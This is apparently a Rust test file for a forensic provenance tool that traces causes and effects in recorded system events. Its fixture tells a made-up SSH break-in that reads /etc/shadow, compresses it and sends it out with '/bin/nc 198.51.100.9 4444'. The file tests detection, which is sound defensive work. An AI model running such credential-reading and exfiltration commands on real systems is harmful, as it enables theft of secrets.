//! Traces, trees and reports of made-up stories.

use hk_detect::provenance::report::{Report, Verification};
use hk_detect::provenance::{Builder, Detail, Graph, Subject, Trace, dot, text, tree};
use hk_event::samples::{HOSTILE, Story, daemon};
use hk_event::{Event, Field, Kind};

fn graph(events: &[Event]) -> Graph {
    let mut builder = Builder::default();
    events.iter().for_each(|event| builder.add(event).unwrap());
    builder.finish()
}

/// The causes and the effects, one step a line, without times, users or padding.
fn trace(story: &Story, subject: &str, detail: Detail) -> [String; 2] {
    let (graph, subject) = (graph(&story.events), Subject::new(subject.as_bytes()).unwrap());
    let text = text::trace(&Trace::new(&graph, &subject, detail).unwrap(), &subject);
    let steps = |half: &str| {
        let steps = half.lines().filter(|line| line.starts_with("  2026"));
        steps
            .map(|line| line.split_whitespace().skip(2).collect::<Vec<_>>().join(" ") + "\n")
            .collect()
    };
    <[&str; 2]>::from(text.split_once("\n\n").unwrap()).map(steps)
}

fn report(events: &[Event], subjects: &[Subject]) -> String {
    let mut report = Report::default();
    events.iter().for_each(|event| report.add(event).unwrap());
    report.finish(&Verification { passed: true, findings: Vec::new() }, subjects).unwrap()
}

#[test]
fn a_trace_leads_from_the_stolen_copy_back_to_the_login_and_on_to_the_peer() {
    let [causes, effects] = trace(&Story::break_in(), "/tmp/.loot", Detail::Relevant);
    let expected = r#"sshd[10] accepted 203.0.113.7:50000 on 10.0.0.5:22
sshd[10] started sshd[100]
sshd[100] authenticate mallory from 203.0.113.7: failure
sshd[100] authenticate mallory from 203.0.113.7: success
sshd[100] logged "Accepted password for mallory" to /var/log/auth.log
sshd[100] session_start mallory from 203.0.113.7: success
sshd[100] started bash[101]: /bin/bash
bash[101] started sudo[102]: /usr/bin/sudo sh
sudo[102] started sh[103]: /bin/sh
sh[103] started cat[104]: /bin/cat /etc/shadow
sh[103] started gzip[105]: /bin/gzip
cat[104] read /etc/shadow (1B)
cat[104] wrote pipe:[7] (1B)
gzip[105] read pipe:[7] (1B)
gzip[105] wrote /tmp/part (1B)
sh[103] started mv[106]: /bin/mv /tmp/part /tmp/.loot
mv[106] named /tmp/.loot
/tmp/part became /tmp/.loot
"#;
    assert_eq!(causes, expected);
    let expected = "sh[103] started nc[107]: /bin/nc 198.51.100.9 4444\n\
                    nc[107] read /tmp/.loot (1B)\n\
                    nc[107] connected to 198.51.100.9:4444\n";
    assert_eq!(effects, expected);
}

#[test]
fn a_pid_and_an_address_are_subjects_too() {
    let story = Story::break_in();
    let [causes, effects] = trace(&story, "104", Detail::Relevant);
    assert!(causes.contains("read /etc/shadow") && effects.contains("connected to 198.51.100.9"));
    let [_, effects] = trace(&story, "203.0.113.7", Detail::Relevant);
    assert!(effects.contains("named /tmp/.loot") && !effects.contains("cron"), "{effects}");
    let [causes, _] = trace(&story, "198.51.100.9:4444", Detail::Relevant);
    assert!(causes.contains("read /etc/shadow") && causes.contains("session_start mallory"));
    let unknown = Subject::new(b"/nowhere").unwrap();
    assert!(Trace::new(&graph(&story.events), &unknown, Detail::All).is_none());
}

#[test]
fn nothing_causes_what_came_before_it() {
    let (mut story, worker) = (Story::default(), daemon(5, "/worker"));
    story.create(&worker, "/early");
    story.touch(&worker, "read", "/secret");
    story.create(&worker, "/late");
    assert!(!trace(&story, "/early", Detail::All)[0].contains("/secret"));
    assert!(trace(&story, "/late", Detail::All)[0].contains("/secret"));
    assert_eq!(
        trace(&story, "/secret", Detail::All)[1],
        "worker[5] read /secret (1B)\nworker[5] wrote /late (1B)\n"
    );
}

fn whole_trace(events: &[Event], subject: &str) -> String {
    let (graph, subject) = (graph(events), Subject::new(subject.as_bytes()).unwrap());
    text::trace(&Trace::new(&graph, &subject, Detail::Relevant).unwrap(), &subject)
}

#[test]
fn a_fork_that_is_not_among_the_records_is_given_no_time() {
    let (mut story, server) = (Story::default(), daemon(5, "/server"));
    let worker = story.fork(&server, 6);
    story.call(&server, "getpid", 5);
    story.create(&worker, "/upload");
    let views = |events: &[Event]| {
        let page = report(events, &[Subject::new(b"/upload").unwrap()]);
        let step =
            page.lines().find(|line| line.contains("server[6]</td>") && line.contains("server[5]"));
        let tree = tree::lines(&graph(events)).last().unwrap();
        [whole_trace(events, "/upload").lines().nth(1).unwrap().into(), step.unwrap().into(), tree]
    };
    assert!(views(&story.events).iter().all(|view| view.contains("12:00:00.000Z")));
    let [step, row, tree] = views(&story.events[1..]);
    assert_eq!(step, "  (not in these records)    root  server[5]  is the parent of server[6]");
    assert!(!row.contains("2026") && tree.starts_with("(not in these records)"), "{row}{tree}");
}

#[test]
fn repeated_reads_have_a_count_a_total_and_their_first_and_last_time() {
    let (mut story, server) = (Story::default(), daemon(5, "/server"));
    for _ in 0..2500 {
        story.touch(&server, "openat", "/page");
        story.call(&server, "read", 3).file = Some(hk_event::File::named(b"/page"));
        story.call(&server, "read", 0).file = Some(hk_event::File::named(b"/page"));
    }
    let expected = "2026-03-01T12:00:01.000Z  root  server[5]  read /page \
                    (2500 times, 7500B in total, last at 2026-03-01T14:04:58.000Z)\n";
    let trace = whole_trace(&story.events, "/page");
    assert!(trace.ends_with(expected), "{trace}");
}

#[test]
fn a_pid_of_two_boots_is_two_processes() {
    let mut story = Story::default();
    story.create(&daemon(5, "/app"), "/first");
    story.touch(&daemon(5, "/app"), "write", "/second").boot = 2;
    let trace = whole_trace(&story.events, "5");
    let (first, second) = trace.split_once("2 of 2 with that pid: app[5] of boot 2").unwrap();
    assert!(first.contains("Boot 1") && first.contains("/first") && !first.contains("/second"));
    assert!(second.contains("Boot 2") && second.contains("/second") && !second.contains("/first"));
}

#[test]
fn a_file_is_followed_when_its_folder_is_renamed() {
    let (mut story, mv) = (Story::default(), daemon(6, "/mv"));
    story.create(&daemon(5, "/dropper"), "/tmp/a/sub/file");
    for (old, new) in [("/tmp/a", "/tmp/b"), ("/tmp/b", "/srv/c")] {
        story.touch(&mv, "renameat", old).file2 = Some(hk_event::File::named(new.as_bytes()));
    }
    story.touch(&daemon(7, "/reader"), "read", "/srv/c/sub/file");
    let [causes, _] = trace(&story, "7", Detail::Relevant);
    assert!(causes.contains("dropper[5] wrote /tmp/a/sub/file"), "{causes}");
    assert!(causes.contains("/tmp/a/sub/file became /srv/c/sub/file"), "{causes}");
}

#[test]
fn a_call_that_was_denied_did_nothing() {
    let (mut story, app) = (Story::default(), daemon(5, "/app"));
    story.create(&app, "/file");
    story.touch(&app, "unlinkat", "/file").call.as_mut().unwrap().ret = None;
    assert!(whole_trace(&story.events, "/file").contains("deleted"));
    story.events.last_mut().unwrap().push(Field::DeniedBy, hk_event::Value::text("seccomp"));
    assert!(!whole_trace(&story.events, "/file").contains("deleted"));
}

#[test]
fn a_read_that_blocks_gets_what_is_written_after_its_entry() {
    let (mut story, reader, writer) =
        (Story::default(), daemon(5, "/reader"), daemon(6, "/writer"));
    story.touch(&reader, "read", "pipe:[1]");
    story.touch(&writer, "read", "/secret");
    story.touch(&writer, "write", "pipe:[1]");
    story.create(&reader, "/copy");
    assert!(trace(&story, "/copy", Detail::Relevant)[0].contains("read /secret"));
}

#[test]
fn a_file_made_again_is_another_file_and_a_deletion_is_shown() {
    let (mut story, first, second) = (Story::default(), daemon(5, "/first"), daemon(6, "/second"));
    story.create(&first, "/tmp/f");
    story.touch(&daemon(7, "/rm"), "unlinkat", "/tmp/f");
    story.create(&second, "/tmp/f");
    story.touch(&daemon(8, "/reader"), "read", "/tmp/f");
    let [causes, _] = trace(&story, "8", Detail::Relevant);
    assert!(causes.contains("second[6]") && !causes.contains("first[5]"), "{causes}");
    assert!(trace(&story, "/tmp/f", Detail::Relevant)[1].contains("rm[7] deleted /tmp/f"));
}

#[test]
fn routine_reads_and_other_clients_show_only_on_request_or_after_a_change() {
    let (mut story, server) = (Story::default(), daemon(5, "/server"));
    story.net(&server, "accept", "10.0.0.5:80", "192.0.2.1:1000");
    story.net(&server, "accept", "10.0.0.5:80", "192.0.2.2:1000");
    story.create(&daemon(4, "/dropper"), "/usr/lib/evil.so");
    let child = story.fork(&server, 6);
    story.touch(&child, "mmap", "/usr/lib/libc.so");
    story.touch(&child, "mmap", "/usr/lib/evil.so");
    let wanted = ["192.0.2.2", "dropper[4] wrote", "192.0.2.1", "libc.so"];
    let has = |detail| wanted.map(|text| trace(&story, "6", detail)[0].contains(text));
    assert_eq!(has(Detail::Relevant), [true, true, false, false]);
    assert_eq!(has(Detail::All), [true; 4]);
}

#[test]
fn both_ends_of_a_loopback_connection_meet() {
    let (mut story, client, server) =
        (Story::default(), daemon(5, "/client"), daemon(6, "/server"));
    story.net(&client, "connect", "127.0.0.1:40000", "127.0.0.1:80");
    story.net(&server, "accept", "[::ffff:127.0.0.1]:80", "[::ffff:127.0.0.1]:40000");
    story.create(&server, "/upload");
    // On two CPUs, either end can be recorded first.
    for _ in 0..2 {
        let [causes, _] = trace(&story, "/upload", Detail::Relevant);
        assert!(causes.contains("server[6] accepted 127.0.0.1:40000 on 127.0.0.1:80"), "{causes}");
        assert!(trace(&story, "5", Detail::Relevant)[1].contains("connected to 127.0.0.1:80"));
        story.events.swap(0, 1);
    }
}

#[test]
fn the_tree_puts_each_process_below_its_parent() {
    let lines: String = tree::lines(&graph(&Story::break_in().events)).collect();
    let shape: Vec<_> = lines.lines().skip(1).map(|line| &line[26..]).collect();
    let expected = [
        "root      sshd[10]  /usr/sbin/sshd  [first seen 2026-03-01T12:00:00.000Z]",
        "root      └─sshd[100]  /usr/sbin/sshd  [login: mallory from 203.0.113.7]",
        "mallory     └─bash[101]  /bin/bash",
        "root          └─sudo[102]  /usr/bin/sudo sh",
        "root            └─sh[103]  /bin/sh",
        "root              ├─cat[104]  /bin/cat /etc/shadow",
        "root              ├─gzip[105]  /bin/gzip",
        "root              ├─mv[106]  /bin/mv /tmp/part /tmp/.loot",
        "root              └─nc[107]  /bin/nc 198.51.100.9 4444",
        "root      cron[50]  /usr/sbin/cron  [first seen 2026-03-01T12:00:26.000Z]",
    ];
    assert_eq!(shape, expected);
}

#[test]
fn parents_that_claim_each_other_and_a_long_chain_still_make_a_tree() {
    let mut story = Story::default();
    for (pid, ppid) in [(2, 3), (3, 2), (4, 4)] {
        story.call(&hk_event::Process { pid, ppid, ..Default::default() }.into(), "getpid", 0);
    }
    let last = (10..20_000).fold(daemon(9, "/chain"), |parent, pid| story.fork(&parent, pid));
    story.create(&last, "/end");
    let lines: Vec<_> = tree::lines(&graph(&story.events)).collect();
    assert_eq!(lines.len(), 3 + 1 + (10..20_000).len());
    assert!(lines.iter().all(|line| line.len() < 200));
    assert!(
        report(&story.events, &[Subject::new(b"/end").unwrap()])
            .contains("more things are not drawn")
    );
}

#[test]
fn an_unverified_record_is_marked_in_every_view() {
    let mut story = Story::break_in();
    let subject = Subject::new(b"/tmp/.loot").unwrap();
    let views = |events: &[Event]| {
        let graph = graph(events);
        let trace = Trace::new(&graph, &subject, Detail::Relevant).unwrap();
        [
            text::trace(&trace, &subject),
            dot::trace(&trace),
            tree::lines(&graph).collect(),
            report(events, &[]),
        ]
    };
    assert!(views(&story.events).iter().all(|view| !view.contains("UNVERIFIED")));
    let exec = story.events.iter_mut().find(|event| event.path() == Some(b"/bin/gzip")).unwrap();
    exec.verified = false;
    let views = views(&story.events);
    assert!(views.iter().all(|view| view.contains("UNVERIFIED")));
    assert!(views[3].contains("verified only in part"));
}

#[test]
fn a_hostile_name_stays_text_in_every_view() {
    let (story, subject) = (Story::hostile(), Subject::new(b"11").unwrap());
    let graph = graph(&story.events);
    let trace = Trace::new(&graph, &subject, Detail::All).unwrap();
    let page = report(&story.events, &[Subject::new(HOSTILE).unwrap()]);
    assert_eq!(page.matches("</script>").count(), 1);
    assert!(!page.contains("<!--") && page.contains("&amp;lt;"));
    for view in
        [text::trace(&trace, &subject), dot::trace(&trace), tree::lines(&graph).collect(), page]
    {
        assert!(!view.contains(['\x1b', '\u{202e}']) && !view.contains("\n<13>"), "{view}");
        assert!(view.contains("xff"), "{view}");
    }
}

#[test]
fn a_report_finds_the_upload_by_itself_and_counts_the_gaps() {
    let mut story = Story::break_in();
    story
        .event(&daemon(1, "/init"), Kind::Gap, "overflow")
        .push(Field::Lost, hk_event::Value::Number(1234));
    story.event(&daemon(1, "/init"), Kind::Violation, "memory_access");
    let page = report(&story.events, &[]);
    for text in [
        "<td>violation: memory_access</td>",
        "nc[107] read the new file /tmp/.loot and sent data to 198.51.100.9:4444",
        "login: mallory from 203.0.113.7</text>",
        "from 203.0.113.7 to port 22",
        "<b>1,234</b>records lost",
        "<b>1</b>failed attempts",
        "a link may be missing",
    ] {
        assert!(page.contains(text), "{text}");
    }
    assert!(report(&[], &[]).contains("No records"));
}
